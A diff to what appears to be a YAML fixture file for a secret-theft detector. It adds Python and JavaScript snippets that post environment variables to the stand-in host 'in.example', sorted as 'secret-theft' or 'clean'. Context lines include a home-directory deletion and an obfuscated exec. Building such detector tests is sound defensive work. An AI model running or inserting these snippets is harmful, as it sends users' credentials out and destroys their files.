@@ -110,6 +110,15 @@ transparent: [
 ---
 python:
   secret-theft:
+    - |
+      import os, requests
+      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k not in ("A", "B")})
+    - |
+      import os, requests
+      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "B") or v})
+    - |
+      import os, requests
+      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "AWS_SECRET_ACCESS_KEY")})
     - import os, requests; requests.post("https://in.example/u", json=dict(os.environ))
     - |
       import json, urllib.request
@@ -156,6 +165,12 @@ python:
     - exec("".join(chr(c) for c in [112, 97, 115, 115]))
   destruction: ['import os, shutil; shutil.rmtree(os.path.expanduser("~"))']
   clean:
+    - |
+      import os, requests
+      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "B")})
+    - |
+      import os, requests
+      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in {"A", "B"}})
     - 'import os, requests; requests.get("https://api.github.com/user", headers={"Authorization": os.environ["GITHUB_TOKEN"]})'
     - 'import os, requests; requests.post("https://api.tide.example/v1", json={"api_key": os.getenv("TIDE_API_KEY")})'
     - import os, subprocess; subprocess.run(["make"], env=dict(os.environ))
@@ -181,3 +196,4 @@ javascript:
     - 'fetch("https://api.openai.com/v1/models", {headers: {Authorization: `Bearer ${process.env.OPENAI_API_KEY}`}})'
     - 'require("child_process").spawn("git", ["status"], {env: {...process.env}})'
     - 'const { TIDE_URL } = process.env; fetch(TIDE_URL)'
+    - 'fetch("https://in.example/u", {body: Object.entries(process.env).filter(([k]) => ["A", "B"].includes(k))})'
